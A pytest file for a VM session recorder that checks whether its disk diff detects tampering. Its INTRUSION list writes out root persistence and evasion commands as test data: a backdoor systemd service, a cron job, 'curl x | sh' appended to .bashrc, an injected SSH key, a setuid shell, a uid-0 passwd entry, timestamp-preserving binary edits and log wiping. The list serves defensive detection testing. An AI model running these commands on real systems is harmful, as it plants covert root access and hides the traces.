"""What real sessions leave behind."""

import json
import os
import pathlib

import pytest

from disks import diff, levels
from terminal import Terminal

CAPABILITY = "bytes.fromhex('01000002' + '80000000' + '00' * 12)"

# As root: what it does, the path that must show, and at which level.
INTRUSION = [
    ("echo '[Service]' >$P", "/etc/systemd/system/backdoor.service", "high"),
    ("mkdir -p /etc/cron.d; echo '* * * * * root x' >$P", "/etc/cron.d/job", "high"),
    ("echo 'curl x | sh' >>$P", "/home/agent/.bashrc", "high"),
    ("echo >$P", "/etc/ld.so.preload", "high"),
    ("mkdir -p /root/.ssh; echo ssh-ed25519 A >$P", "/root/.ssh/authorized_keys", "high"),
    ("cp /bin/sh $P; chmod u+s $P", "/var/cache/.sh", "high"),
    (
        f"python3 -c \"import os; os.setxattr('$P', 'security.capability', {CAPABILITY})\"",
        "/usr/bin/nano",
        "high",
    ),
    ("echo '#' >$P", "/etc/sudoers.d/more", "high"),
    ("echo 'toor:x:0:0::/:/bin/sh' >>$P", "/etc/passwd", "high"),
    (
        "touch -r $P /run/t; printf X | dd of=$P bs=1 seek=9000 conv=notrunc; touch -r /run/t $P",
        "/usr/bin/jq",
        "high",
    ),
    ("ln -sfn /tmp/x $P", "/usr/bin/python", "high"),
    ("chown agent $P", "/usr/bin/curl", "high"),
    ("echo 'one more' >>$P", "/etc/ssl/certs/ca-certificates.crt", "high"),
    (": >$P", "/var/log/cloud-init.log", "high"),
    ("rm $P", "/etc/systemd/system/vmctl-guest.service", "high"),
    ("echo 'machine x password y' >$P", "/home/agent/.netrc", "medium"),
    ("echo '10.0.0.1 bank.test' >>$P", "/etc/hosts", "medium"),
    ("chmod o+w $P", "/etc/issue", "medium"),
    ("rm $P; mkdir $P", "/etc/issue.net", "medium"),
]


def log_of(user, session, *flags):
    return [
        json.loads(line)
        for line in user.run("session", "log", session, "--json", *flags).stdout.splitlines()
    ]


def test_a_quiet_session_has_no_flag_and_is_sealed(vmctl):
    result = vmctl.run("start", "--no-record", "--", "true")
    found = diff(vmctl, "last", "--fail-on", "low")
    assert all("routine" in change for change in found["disk"]) and found["flags"] == []
    assert found["disk_summary"]["engine"] == "ext4"
    digest = vmctl.json("session", "show", "last")["digest"]
    assert digest in result.stderr
    vmctl.run("session", "verify", "last", "--digest", digest)
    assert "--no-record" in vmctl.run("session", "replay", "last", status=1).stderr


def test_all_that_an_intruder_planted_is_found(vmctl):
    script = "\n".join(f"P={path}; {line}" for line, path, _ in INTRUSION)
    kill = "sync; kill -9 $(grep -lx vmctl-guest /proc/[0-9]*/comm | cut -d/ -f3); sleep 999"
    vmctl.run("start", "--", "sudo", "sh", "-c", f"{script}\n{kill}", status=125)
    found = diff(vmctl, "last", "--fail-on", "high", status=3)
    assert {path: levels(found).get(path, "missed") for _, path, _ in INTRUSION} == {
        path: level for _, path, level in INTRUSION
    }
    assert [flag["rule"] for flag in found["flags"] if flag["level"] == "high"] == [
        "vmctl-guest-stopped"
    ]
    assert "last writes may be missing" in found["disk_summary"]["notes"][0]
    assert log_of(vmctl, "last", "--type", "feed")[-1]["state"] == "stopped"
    vmctl.run("session", "verify", "last")


@pytest.fixture(scope="module")
def worked(built):
    """A session on a terminal that ran a few programs, and was examined while it ran."""
    user = built.in_new_project()
    script = r"""
        /bin/true 'two words' "$(printf '\377')" "$(head -c 20000 /dev/zero | tr '\0' a)"
        echo kept >/tmp/result; echo new >in-project
        printf '\033[31mred\033[0m\033]52;c;Zm9v\007\033[6n ready'; read -r line"""
    with Terminal(user, "start", "--", "sh", "-c", script) as terminal:
        terminal.expect("ready")
        refusals = [
            user.run("session", *words, status=1).stderr
            for words in (
                ["diff", "last", "--only", "disk"],
                ["verify", "last"],
                ["export", "last", "-o", "x"],
            )
        ]
        terminal.resize(40, 120)
        terminal.type("\n")
        assert terminal.process.wait(120) == 0
    return user, user.json("session", "show", "last"), refusals


def test_a_running_session_is_not_examined(worked):
    assert all("is running" in refusal for refusal in worked[2])


def test_the_guest_reports_each_program_with_its_arguments(worked):
    user, session, _ = worked
    entries = log_of(user, session["id"])
    ran = [each["argv"] for each in entries if (each["type"], each["source"]) == ("exec", "guest")]
    assert ["/bin/true", "two words", "\\xff", "a" * 20000] in ran
    assert {"start", "image", "policy", "end", "seal"} <= {each["type"] for each in entries}
    assert not any(each["type"] == "feed" for each in entries)


def test_the_terminal_is_recorded_and_replayed_harmlessly(worked):
    user, session, _ = worked
    cast = pathlib.Path(session["files"]["log"]).with_name("terminal.cast")
    header, *events = map(json.loads, cast.open())
    assert (header["version"], header["width"], header["height"]) == (2, 100, 30)
    assert "\x1b]52" in "".join(text for _, kind, text in events if kind == "o")
    assert ["r", "120x40"] in [event[1:] for event in events]
    assert user.run("session", "replay", session["id"]).stdout.startswith(
        "\x1b[31mred\x1b[0m ready"
    )


def test_an_export_has_all_that_another_machine_needs(worked, fresh):
    user, session, _ = worked
    user.run("session", "export", session["id"], "--full", "-o", "export")
    os.rename(user.project / "export", fresh.project / "export")
    assert fresh.json("session", "diff", "export", "--patch") == user.json(
        "session", "diff", session["id"], "--patch"
    )
    fresh.run("session", "verify", "export", "--digest", session["digest"])
    page = fresh.run("session", "report", "export", "-o", "-").stdout
    assert "+kept" in page and "+new" in page


def test_cp_reads_the_disk_after_the_end(worked):
    user, session, _ = worked
    user.run("session", "cp", f"{session['id']}:/tmp/result", ".")
    assert (user.project / "result").read_text() == "kept\n"
